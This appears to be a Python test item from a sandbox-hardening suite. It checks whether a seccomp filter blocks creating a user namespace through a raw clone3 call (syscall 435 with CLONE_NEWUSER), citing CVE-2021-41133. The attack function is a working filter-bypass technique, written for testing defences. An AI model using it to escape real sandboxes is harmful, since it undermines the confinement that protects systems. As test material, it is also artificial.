"""Make a user namespace through clone3, whose flags a filter cannot see.

category: kernel
judge: word
closed by: seccomp
reference: CVE-2021-41133
"""

import os
import signal
import struct

import arena


def attack():
    arguments = struct.pack("8Q", 0x10000000, 0, 0, 0, signal.SIGCHLD, 0, 0, 0)
    pid = arena.syscall(435, 435, arguments, len(arguments))
    if pid == 0:
        os._exit(0)
    os.waitpid(pid, 0)
    return "made a user namespace"
